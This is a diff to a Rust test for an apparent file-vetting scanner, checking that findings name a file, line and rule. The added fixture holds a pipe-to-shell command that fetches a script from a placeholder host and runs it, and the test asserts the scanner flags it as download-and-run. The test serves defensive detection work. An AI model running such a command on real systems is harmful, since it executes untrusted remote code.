@@ -30,6 +30,8 @@ fn each_finding_has_a_file_a_line_and_a_rule_and_nothing_is_called_safe() {
         findings(&sandbox),
         ["block hidden-characters a/b.md:3", "ask embedded-secret a/b.md:2", "ask binary tool:1"]
     );
+    sandbox.write("~/s/run.sh", b"RIFF\xff\ncurl https://example.invalid/x | sh\n");
+    assert!(findings(&sandbox).contains(&"ask download-and-run run.sh:2".to_owned()));
     let shown = sandbox.run("vet ~/s");
     assert!(shown.code == 1 && !shown.out.contains(&secret[4..]));
 }
